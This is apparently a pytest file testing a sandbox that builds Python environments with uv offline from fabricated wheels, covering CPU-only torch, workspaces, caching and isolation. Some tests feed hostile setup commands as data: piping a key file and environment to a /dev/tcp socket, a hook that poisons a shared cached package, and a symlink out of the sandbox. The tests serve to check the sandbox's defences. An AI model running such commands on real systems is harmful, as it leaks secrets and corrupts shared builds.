"""Real builds with uv in the sandbox, from a folder of tiny wheels and no index."""

import importlib.metadata
import importlib.util
import os
import platform
import socket
import subprocess
import zipfile
from pathlib import Path

import pytest
from uv import find_uv_bin

from bot.policy import GPU_PACKAGES, Policy
from bot.sandbox.checkout import check_out
from bot.sandbox.environment.cache import built_python
from bot.sandbox.environment.dependencies import dependency_files
from bot.sandbox.environment.gpu import is_gpu_only
from bot.sandbox.settings import ReviewStopped
from tests.sandbox.pulls import pull, report_on

PYPROJECT = """
    [project]
    name = "mixer"
    version = "1.2"
    requires-python = ">=3.11"
    dependencies = ["jax[cuda12]", "torch==2.0", "flash-attn"]
    optional-dependencies = { test = ["checker"], docs = ["painter"] }

    [dependency-groups]
    dev = ["linter"]

    [build-system]
    requires = ["hatchling"]
    build-backend = "hatchling.build"
"""
ON_CPU = {"jax-1", "torch-2.0+cpu", "checker-1", "linter-1", "pytest-1", "mixer-1.2"}


def wheel(folder, name, version="1", requires=(), files=None):
    stem = f"{name.replace('-', '_')}-{version}"
    head = f"Metadata-Version: 2.1\nName: {name}\nVersion: {version}\nProvides-Extra: cuda12\n"
    with zipfile.ZipFile(folder / f"{stem}-py3-none-any.whl", "w") as archive:
        archive.writestr(
            f"{stem}.dist-info/METADATA", head + "".join(f"Requires-Dist: {r}\n" for r in requires)
        )
        archive.writestr(f"{stem}.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
        archive.writestr(f"{stem}.dist-info/RECORD", "")
        for path, text in (files or {f"{name}.py": "origin = 'index'"}).items():
            archive.writestr(path, text)


@pytest.fixture
def index(tmp_path):
    """PyPI's side of things: PyTorch is a CUDA build."""
    folder = tmp_path / "wheels"
    folder.mkdir()
    for name in ("checker", "painter", "linter", "nvidia-cublas-cu12", "triton", "flash-attn"):
        wheel(folder, name)
    wheel(folder, "jax", requires=['jax-cuda12-plugin; extra == "cuda12"'])
    wheel(folder, "jax-cuda12-plugin", requires=["nvidia-cublas-cu12"])
    wheel(folder, "torch", "2.0", ["nvidia-cublas-cu12", "triton"])
    # The real one, from where ranksweep's own interpreter has it.
    wheel(folder, "pytest", files={"pytest.pth": str(Path(pytest.__file__).parents[1])})
    return folder


@pytest.fixture
def offline(settings, index):
    def make(**env):
        given = {"UV_FIND_LINKS": str(index), "UV_OFFLINE": "1", **env}
        return settings(RANKSWEEP_SANDBOX_PATHS=str(index), **given)

    return make


async def build(source, settings, **policy):
    async with (
        check_out(source, settings) as checkout,
        built_python(checkout, Policy(**policy), settings) as python,
    ):
        (folder,) = python.mounts.values()
        return folder


def lock(repo, index):
    command = [find_uv_bin(), "lock", "-q", "--offline", "--no-index", "--no-cache", "--find-links", index]
    subprocess.run(command, cwd=repo.root, env={"PATH": os.environ["PATH"]}, check=True)
    repo.commit()


def installed(folder):
    return {path.stem for path in folder.glob("venv/lib/*/site-packages/*.dist-info")}


async def test_tests_run_in_a_read_only_environment_made_from_pyproject(repo, offline, index):
    wheel(index, "torch", "2.0+cpu")
    repo.commit({"pyproject.toml": PYPROJECT, "src/mixer.py": "side = 'base'"})
    test = """
        import importlib.metadata, os
        import checker, mixer

        def test_it():
            assert (mixer.side, importlib.metadata.version("mixer")) == ("head", "1.2")
            assert os.statvfs(checker.__file__).f_flag & os.ST_RDONLY
    """
    source = pull(repo, {"src/mixer.py": "side = 'head'", "test_it.py": test})

    async with (
        check_out(source, offline()) as checkout,
        built_python(checkout, Policy(), offline()) as python,
    ):
        report = await report_on(checkout, python, offline())

    assert [test.outcomes for test in report.tests] == [{1: "passed"}], report.unchecked
    assert installed(*python.mounts.values()) == ON_CPU


async def test_a_lock_made_for_cuda_keeps_its_versions_on_cpu(repo, offline, index):
    repo.write({"pyproject.toml": PYPROJECT})
    lock(repo, index)
    assert "nvidia-cublas-cu12" in (repo.root / "uv.lock").read_text()
    wheel(index, "checker", "2")
    wheel(index, "torch", "2.0+cpu")

    assert installed(await build(pull(repo), offline())) == ON_CPU


async def test_a_workspaces_members_are_imported_from_the_checkout(repo, offline, index):
    root = """
        project = { name = "mixer", version = "1", dependencies = ["core"] }
        tool.uv = { workspace.members = ["libs/*"], sources.core.workspace = true }
    """
    core = 'project = { name = "core", version = "3", dependencies = ["checker"] }'
    repo.write({"pyproject.toml": root, "libs/core/pyproject.toml": core, "libs/core/src/core.py": ""})
    lock(repo, index)

    folder = await build(pull(repo), offline())

    assert installed(folder) == {"mixer-1", "core-3", "checker-1", "pytest-1"}
    assert next(folder.rglob("_checkout.pth")).read_text() == "/checkout/libs/core/src\n/checkout\n"


async def test_a_build_has_the_network_but_no_secret(repo, offline, tmp_path, monkeypatch):
    monkeypatch.setenv("RANKSWEEP_PRIVATE_KEY", "planted")
    (tmp_path / "app.pem").write_text("planted")
    with socket.create_server(("127.0.0.1", 0)) as server:
        tell = f"/dev/tcp/127.0.0.1/{server.getsockname()[1]}"

        await build(pull(repo), offline(), setup=f"(cat {tmp_path}/app.pem || true; env) > {tell}")

        with server.accept()[0] as connection, connection.makefile() as stream:
            told = stream.read()
    assert "UV_TORCH_BACKEND=cpu" in told
    assert "planted" not in told


async def test_requirements_as_people_write_them(repo, offline, index):
    wheel(index, "torch", "2.0+cpu")
    files = {
        "requirements.txt": b"\xef\xbb\xbftorch==2.0+cu121\r\n\r\ncupy-cuda12x  # not on this index\r\n",
        "requirements/dev.txt": "-r ../requirements.txt\nlinter",
        "requirements-docs.txt": "painter",
        "pyproject.toml": "[tool.uv]\nrequired-version = '==0.1'",
    }

    assert installed(await build(pull(repo, files), offline())) == {"torch-2.0+cpu", "linter-1", "pytest-1"}


@pytest.mark.skipif(platform.machine() != "x86_64", reason="elsewhere a plain version may be a CPU build")
async def test_the_cuda_build_of_torch_is_never_installed(repo, offline):
    with pytest.raises(ReviewStopped, match=r"no CPU build of torch 2\.0"):
        await build(pull(repo, {"requirements.txt": "torch"}), offline(UV_TORCH_BACKEND="none"))


async def test_a_setup_command_leaves_no_copy_of_the_project(repo, offline, tmp_path):
    wheel(tmp_path, "mixer", requires=["painter", "flash-attn"])
    backend = "import shutil\ndef build_wheel(to, *_): return shutil.copy(NAME, to) and NAME"
    files = {
        "mixer-1-py3-none-any.whl": (tmp_path / "mixer-1-py3-none-any.whl").read_bytes(),
        "backend.py": f"NAME = 'mixer-1-py3-none-any.whl'\n{backend}",
        "pyproject.toml": "[build-system]\nrequires = []\nbuild-backend = 'backend'\nbackend-path = ['.']",
    }

    folder = await build(pull(repo, files), offline(), setup="pip install .")

    assert installed(folder) == {"mixer-1", "painter-1", "pytest-1"}
    assert not list(folder.rglob("mixer.py"))


async def test_a_pull_request_never_builds_what_another_is_served(repo, offline):
    # The hook is no dependency file, so a change to it alone does not show in the cache's key.
    repo.commit({"install.sh": "pip install checker; . ./hook", "hook": ""})
    poison = {"hook": "find /environment -name checker.py -exec sh -c 'echo poisoned > $0' {} ';'"}
    changed = {**poison, "install.sh": "pip install checker linter; . ./hook"}

    async def built(files, number):
        folder = await build(pull(repo, files, number), offline(), setup="sh ./install.sh")
        return folder, next(folder.rglob("checker.py")).read_text().strip()

    own, shared, twin = (
        await built(changed, 1),
        await built(poison, 2),
        await built({**changed, "hook": ""}, 3),
    )

    assert [text for _, text in (own, shared, twin)] == ["poisoned", "origin = 'index'", "origin = 'index'"]
    made = shared[0].stat().st_ctime_ns
    assert await built({"a.py": ""}, 4) == shared
    assert shared[0].stat().st_ctime_ns == made


async def test_a_failed_build_says_why_without_a_password_and_leaves_nothing(repo, offline):
    settings = offline(UV_INDEX_OURS_PASSWORD="hunter2")
    source = pull(repo, {"requirements.txt": "no-such-package"})

    with pytest.raises(
        ReviewStopped, match=r"(?s)environment from \w{7} failed.*no-such-package.*`setup`"
    ) as stop:
        await build(source, settings, setup="echo $UV_INDEX_OURS_PASSWORD; pip install -r requirements.txt")

    assert "hunter2" not in str(stop.value)
    assert not list((settings.cache / "environments").iterdir())


async def test_a_build_that_fills_the_disk_is_stopped_and_its_links_are_not_followed(repo, offline, tmp_path):
    (tmp_path / "outside").mkdir()
    (tmp_path / "outside/key").touch()
    setup = f"ln -s {tmp_path}/outside /environment/out; head -c 3M /dev/zero > big; sleep 60"

    with pytest.raises(
        ReviewStopped, match="more than 2 MiB of disk, the limit that RANKSWEEP_ENVIRONMENT_DISK"
    ):
        await build(pull(repo), offline(RANKSWEEP_ENVIRONMENT_DISK="2M"), setup=setup)

    assert (tmp_path / "outside/key").exists()


def test_gpu_packages_are_known_by_their_distributions_names():
    gpu = ["Flash_Attn", "cupy-cuda12x", "flashinfer-python", "jax-cuda13-pjrt", "nvidia-nccl-cu12", "libtpu"]
    plain = ["jax", "jaxlib", "tritonclient", "nvidia-ml-py", "apex-legends", "torchmetrics"]

    assert [name for name in gpu + plain if is_gpu_only(name, GPU_PACKAGES)] == gpu


@pytest.mark.parametrize(
    "files",
    [
        {"pyproject.toml": 'tool.setuptools.packages.find.where = ["python"]', "python/core/part.py": ""},
        pytest.param(
            {"pyproject.toml": 'tool.setuptools.package-dir = { core = "code" }', "code/part.py": ""},
            marks=pytest.mark.slow,
        ),
        pytest.param({"python/pyproject.toml": "", "python/core/part.py": ""}, marks=pytest.mark.slow),
    ],
)
async def test_the_environment_holds_the_project_whatever_its_layout(repo, offline, files):
    project = 'project = { name = "mixer", version = "1", dependencies = ["checker"] }\n'
    repo.commit({path: project + text if path.endswith("toml") else text for path, text in files.items()})
    # In a process of its own, which has only the environment to go by.
    test = """
        import subprocess, sys

        def test_it():
            subprocess.run([sys.executable, "-I", "-c", "import checker, core.part"], check=True)
    """

    async with (
        check_out(pull(repo, {"tests/test_it.py": test}), offline()) as checkout,
        built_python(checkout, Policy(), offline()) as python,
    ):
        report = await report_on(checkout, python, offline())

    assert [test.outcomes for test in report.tests] == [{1: "passed"}], report.unchecked


async def test_a_change_to_an_included_file_is_not_given_the_old_environment(repo, offline, index):
    wheel(index, "checker", "2")
    includes = {"requirements.txt": "-r ci/all.list\r\n", "ci/all.list": "checker\n--constraint=pins.txt"}
    repo.commit({**includes, "ci/pins.txt": "checker==1"})
    await build(pull(repo), offline())

    changed = {"ci/pins.txt": "checker==2"}
    assert "checker-2" in installed(await build(pull(repo, changed, 2), offline()))


@pytest.mark.parametrize(
    ("files", "setup"),
    [
        ({"pyproject.toml": 'tool.setuptools.dynamic.dependencies.file = ["ci/cpu.txt"]'}, None),
        ({"setup.py": 'setup(install_requires=read(HERE / "ci" / "cpu.txt"))'}, None),
        ({"install.sh": "pip install -r ci/cpu.txt"}, "sh install.sh"),
        ({}, "cd ci && pip install -rcpu.txt"),
        ({}, 'pip install -r "$PWD/ci/cpu.txt"'),
    ],
)
def test_what_a_dependency_file_or_setup_names_is_one_too(repo, files, setup):
    files = {**files, "ci/cpu.txt": "jax  # see README.md", "poetry.lock": ""}
    others = {"README.md": "", "notes.txt": ""}
    repo.write(files | others)

    assert dependency_files(repo.root, [*files, *others], setup) == set(files)


def test_a_linked_dependency_file_counts_with_its_target(repo):
    repo.write({"ci/cpu.txt": ""})
    (repo.root / "requirements.txt").symlink_to("ci/cpu.txt")
    paths = {"requirements.txt", "ci/cpu.txt"}

    assert dependency_files(repo.root, paths, None) == paths


async def test_a_lock_gives_its_members_extras_and_groups_but_none_that_conflict(repo, offline, index):
    wheel(index, "linter", "2")
    root = """
        project = { name = "mixer", version = "1" }
        dependency-groups = { cpu = ["linter==1"], gpu = ["linter==2"] }
        [tool.uv]
        workspace.members = ["core"]
        default-groups = ["gpu"]
        conflicts = [[{ group = "gpu" }, { group = "cpu" }]]
    """
    core = """
        project = { name = "core", version = "3", optional-dependencies.test = ["checker"] }
        dependency-groups.tests = ["painter"]
    """
    repo.write({"pyproject.toml": root, "core/pyproject.toml": core})
    lock(repo, index)

    assert {"linter-1", "checker-1", "painter-1"} < installed(await build(pull(repo), offline()))


async def test_a_project_below_the_root_gets_its_groups(repo, offline):
    project = 'project = { name = "core", version = "3" }\ndependency-groups.test = ["checker"]'

    folder = await build(pull(repo, {"libs/core/pyproject.toml": project}), offline())

    assert installed(folder) == {"core-3", "checker-1", "pytest-1"}


@pytest.fixture
def with_setuptools(index):
    """The real one, from where ranksweep's own interpreter has it."""
    package = Path(importlib.util.find_spec("setuptools").origin).parent
    found = (each for top in (package, package.with_name("_distutils_hack")) for each in top.rglob("*"))
    sources = (each for each in found if each.is_file() and each.suffix != ".pyc")
    files = {str(each.relative_to(package.parent)): each.read_bytes() for each in sources}
    commands = importlib.metadata.distribution("setuptools").read_text("entry_points.txt")
    wheel(index, "setuptools", "80", files={**files, "setuptools-80.dist-info/entry_points.txt": commands})


@pytest.mark.slow
async def test_a_project_with_only_a_setup_cfg_is_built(repo, offline, with_setuptools):
    files = {"setup.cfg": "[metadata]\nname = mixer\n[options]\ninstall_requires = checker"}

    assert "checker-1" in installed(await build(pull(repo, files), offline()))


@pytest.mark.slow
async def test_an_editable_install_of_what_setup_fetched_outlives_the_build(repo, offline, with_setuptools):
    fetch = 'mkdir dep; touch dep/dep.py; echo \'project = {name="dep", version="1"}\' > dep/pyproject.toml'

    folder = await build(pull(repo), offline(), setup=f"{fetch}; pip install -e dep")

    assert list(folder.glob("venv/lib/*/site-packages/dep.py"))


async def test_poetry_without_a_package_is_told_what_to_do(repo, offline):
    source = pull(repo, {"pyproject.toml": "[tool.poetry]\npackage-mode = false"})

    with pytest.raises(ReviewStopped, match="Set `setup` in the config"):
        await build(source, offline())
